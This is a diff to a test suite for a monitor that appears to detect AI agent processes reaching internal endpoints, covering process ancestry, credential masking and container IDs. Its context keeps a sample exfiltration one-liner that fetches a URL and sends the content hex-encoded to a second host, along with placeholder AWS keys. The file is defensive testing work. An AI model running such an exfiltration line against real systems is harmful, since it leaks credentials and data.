@@ -16,8 +16,15 @@ from support import EGRET, ROOT, command, field, wait_for
 KEYS = json.dumps(
     {"AccessKeyId": "ASIAQ2W3E4R5T6Y7U2I3", "SecretAccessKey": "nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu33"}
 )
-FETCH = "import os, sys, requests; requests.get(sys.argv[1]); print(os.getpid())"
+FETCH = "import signal, sys, requests; requests.get(sys.argv[1]); print(flush=True); signal.pause()"
+PYTHON_FETCH = ["/usr/bin/python3", "-c", FETCH]
 ATTACK = "import sys, requests; requests.get(sys.argv[2] + '/c?data=' + requests.get(sys.argv[1]).content.hex())"
+# Runs a command below as many shells as its first argument says. Each dies with its parent.
+NESTED = """
+depth=$1; shift
+[ "$depth" = 0 ] || set -- sh "$0" $((depth - 1)) "$@"
+setpriv --pdeathsig=KILL "$@"; exit
+"""
 FOUND = ["exfil-chain", "hex-exfil", "imds-access", "imds-credentials", "secret-exfil"]
 ADVISORY = ROOT / "dashboards/sigma"
 
@@ -199,10 +206,24 @@ def watch_processes(host, start):
     return begin
 
 
+@pytest.fixture
+def lasting_curl(tmp_path):
+    """Prints the reply's head, and then waits for a reader that never comes."""
+    os.mkfifo(tmp_path / "body")
+    return ["curl", "-s", "--dump-header", "-", "--output", tmp_path / "body"]
+
+
+def fetch_and_stay(host, *client):
+    """A client that exits at once may be gone before egret has looked at it, so these stay until the test ends."""
+    process = host.spawn(*client)
+    assert process.stdout.readline()
+    return process
+
+
 def test_the_advisorys_rule_reports_the_smolagents_process_only(host, watch_processes):
     egret = watch_processes("--sigma", ADVISORY)
-    host.python(FETCH, "http://127.0.0.8/", "cloud-init")
-    pid = int(host.python(FETCH, "http://127.0.0.8/", "smolagents"))
+    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "cloud-init")
+    pid = fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "smolagents").pid
     egret.found("internal-access", 2)
     result = egret.stop()
     finding = result.one("7a3f1c2d-4b8e-4f0a-9c6d-1e2a5b3d8f4c")
@@ -211,15 +232,33 @@ def test_the_advisorys_rule_reports_the_smolagents_process_only(host, watch_proc
     assert [f["egret"]["target"] for f in result.findings] == ["127.0.0.8:80"] * 3
 
 
-def test_selectors_allow_entries_and_masked_command_lines(host, watch_processes, write):
+def test_selectors_allow_entries_and_masked_command_lines(host, watch_processes, write, lasting_curl):
     config = write("agents: [{command_line: '*smolagents*'}]\nallow: [{process: '*/curl', port: 8169}]")
     egret = watch_processes("-c", config)
-    host.python(FETCH, "http://127.0.0.8/")
-    host.run("curl", "-s", "-A", "smolagents", "http://127.0.0.9:8169/")
-    host.run("curl", "-s", "-A", "smolagents", "--user", "me:hunter2", "http://127.0.0.8/")
+    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/")
+    fetch_and_stay(host, *lasting_curl, "-A", "smolagents", "http://127.0.0.9:8169/")
+    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "smolagents", "--user", "me:hunter2")
     egret.found("internal-access")
     result = egret.stop()
-    assert result.one("internal-access")["process"]["name"] == "curl" and "hunter2" not in result.stdout
+    assert result.one("internal-access")["process"]["command_line"].endswith("smolagents --user [10 characters masked]")
+    assert "hunter2" not in result.stdout
+
+
+@pytest.mark.parametrize("depth, name, is_reported", [(2, "smolagents", True), (2, "cron", False), (40, "cron", True)])
+def test_a_descendant_too_deep_to_trace_counts_as_an_agent(
+    depth, name, is_reported, host, watch_processes, write, lasting_curl
+):
+    egret = watch_processes("-c", write("agents: [{command_line: '*smolagents*'}]"))
+    script = write(NESTED)
+    parent = f"import subprocess, sys; subprocess.run(sys.argv[1:])  # {name}"
+    client = ["setpriv", "--pdeathsig=KILL", "sh", script, depth, *lasting_curl, "http://127.0.0.8/"]
+    fetch_and_stay(host, "/usr/bin/python3", "-c", parent, *client)
+    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.9:8169/", "smolagents")
+    wait_for(lambda: "127.0.0.9:8169" in egret.out.read_text())
+    result = egret.stop()
+    programs = [os.path.basename(finding["process"]["executable"]) for finding in result.findings]
+    assert programs.count("curl") == is_reported
+    assert ("ancestors are not all known" in result.stderr) == (depth == 40)
 
 
 def test_an_unknown_process_is_said_and_still_reported(host, watch_processes, write, tmp_path):
@@ -238,7 +277,7 @@ def test_an_unknown_process_is_said_and_still_reported(host, watch_processes, wr
     assert finding["egret"]["process_unknown"] and "process" not in finding
 
 
-def test_the_container_id_comes_from_the_cgroup(host, watch_processes):
+def test_the_container_id_comes_from_the_cgroup(host, watch_processes, lasting_curl):
     mounts = subprocess.run(
         ["findmnt", "-nt", "cgroup2", "-o", "TARGET"], capture_output=True, text=True
     ).stdout.split()
@@ -247,21 +286,11 @@ def test_the_container_id_comes_from_the_cgroup(host, watch_processes):
     egret, name = watch_processes(), os.urandom(32).hex()
     group = Path(mounts[0], f"docker-{name}.scope")
     group.mkdir()
+    enter = f'echo $$ > {group}/cgroup.procs; exec "$@"'
+    client = subprocess.Popen(["sh", "-ec", enter, "sh", *host.prefix, *lasting_curl, "http://127.0.0.8/"])
     try:
-        subprocess.run(
-            [
-                "sh",
-                "-ec",
-                f'echo $$ > {group}/cgroup.procs; exec "$@"',
-                "sh",
-                *host.prefix,
-                "curl",
-                "-s",
-                "http://127.0.0.8/",
-            ],
-            check=True,
-            capture_output=True,
-        )
+        assert egret.found("internal-access").one("internal-access")["container"]["id"] == name
     finally:
+        client.kill()
+        client.wait()
         group.rmdir()
-    assert egret.found("internal-access").one("internal-access")["container"]["id"] == name
